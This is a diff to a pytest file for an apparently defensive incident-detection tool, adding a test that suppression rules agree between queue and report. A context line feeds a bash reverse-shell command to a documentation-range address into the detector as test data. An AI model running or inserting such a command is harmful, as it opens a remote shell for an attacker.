@@ -236,3 +236,20 @@ def test_another_sign_on_the_same_host_is_not_more_of_the_same(add, case):
     Investigation(case).suppress_like(incident.id, "an audit")
     later = add(ran(60, "/bin/bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"))
     assert [each.rule for each in later.findings] == ["ran hidden or downloaded code"]
+
+
+@pytest.mark.parametrize(
+    "conditions",
+    [
+        {"kind": "flood"},
+        {"host": "10.0.0.0/8"},
+        {"target": "10.0.0.25"},
+        {"host": "0.0.0.0/0", "target": "10.0.0.0/24", "kind": "password-guessing"},
+    ],
+)
+def test_the_queue_and_the_report_agree_on_what_is_suppressed(conditions, demo_case, case):
+    shutil.copytree(demo_case, case)
+    opened = Investigation(case)
+    opened.suppress(suppression(reason="ours", **conditions))
+    assert opened.findings_with_marks()["is_covered"].any()
+    assert opened.queue().incidents == vedette.open_case(case).incidents
